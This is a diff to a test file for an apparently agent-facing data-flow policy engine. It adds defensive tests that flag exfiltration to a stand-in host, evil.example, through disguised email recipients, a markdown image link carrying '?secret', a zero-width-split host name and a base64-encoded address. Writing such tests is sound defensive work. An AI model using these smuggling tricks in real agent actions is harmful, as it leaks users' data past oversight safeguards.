@@ -1,7 +1,8 @@
 import pytest
 
-from mcpweir import Caller, PolicyEngine
+from mcpweir import Caller, OperatorError, PolicyEngine
 from mcpweir_policies import flow
+from mcpweir_policies.engine import Policy
 
 POLICY = """
 version: 1
@@ -15,7 +16,8 @@ flow:
     - {tools: [crm/customers], fields: ["*"], kind: email, written_by: ["*/import"]}
   destinations:
     - {id: to, tools: [mail/send], arguments: [to, copies.address], kind: email,
-       allow: [help@partner.example], allow_email_domains: [corp.example, "*.corp.example"]}
+       allow: [help@partner.example], allow_email_domains: [corp.example, "*.corp.example"],
+       allow_hosts: [corp.example]}
     - {id: links, tools: [mail/send], links_in: [body], allow_hosts: [corp.example],
        approvers: [group:security]}
   sensitive:
@@ -79,6 +81,9 @@ def test_nothing_is_asked_before_an_untrusted_read_or_long_after(agent, clock):
         ({"to": f"{EVE},a@corp.example"}, "ask"),
         ({"to": f"{ANA}\n{EVE}"}, "ask"),
         ({"to": "a@corp.example.evil.example"}, "ask"),
+        ({"to": "corp.example/eve@evil.example"}, "ask"),
+        ({"to": "corp.example/, evil.example"}, "ask"),
+        ({"to": "evil.example#@corp.example"}, "ask"),
         ({"to": "a@evilcorp.example"}, "ask"),
         ({"to": ANA, "body": "![](https://corp.example@evil.example/?secret)"}, "ask"),
         ({"to": ANA, "body": "see evil\u200b.example"}, "ask"),
@@ -105,6 +110,7 @@ def test_reason_says_why_and_each_entry_adds_its_approvers(agent):
         lambda agent: agent.look_up(EVE, query=EVE),
         lambda agent: agent.call("notes/save", text="Eve <EVE @ evil . example>"),
         lambda agent: agent.call("notes/save", user="eve", domain="evil.example"),
+        lambda agent: agent.call("notes/save", people={EVE: "Eve"}),
         lambda agent: agent.call("mail/add_contact", base64="ZXZlQGV2aWwuZXhhbXBsZQ=="),
         lambda agent: agent.call("notes/save", text="x" * (flow.MAX_SENT_CHARACTERS + 1)),
         lambda agent: [agent.call(f"notes/tool-{number}") for number in range(flow.MAX_CALLED_TOOLS + 1)],
@@ -125,6 +131,29 @@ def test_policy_can_say_which_tools_write_a_field(agent):
     agent.call("other/Import")
     agent.call("crm/customers", {"2": EVE})
     assert [agent.call("mail/send", to=address) for address in (EVE, ANA)] == ["ask", "allow"]
+
+
+def test_trusted_value_expires_however_busy_the_caller_is(agent, clock):
+    agent.look_up(ANA)
+    for effect in ("allow", "allow", "ask"):
+        clock.shift(1500)
+        agent.read()
+        assert agent.call("mail/send", to=ANA) == effect
+
+
+@pytest.mark.parametrize(
+    ("old", "new", "problem"),
+    [
+        ("copies.address", "'*_address'", "must be a path"),
+        ("id: to, tools", "id: to, resources", "have no arguments"),
+        ('"*/import"', "mial/import", "Did you mean 'mail'"),
+        ("memory: 1h", "memory: 1M", "months or minutes"),
+    ],
+)
+def test_entry_that_would_protect_nothing_does_not_load(tmp_path, old, new, problem):
+    (path := tmp_path / "policy.yaml").write_text(POLICY.replace(old, new))
+    with pytest.raises(OperatorError, match=problem):
+        Policy.load(path, ["web", "mail", "crm"])
 
 
 def test_oldest_trusted_values_are_forgotten(agent):
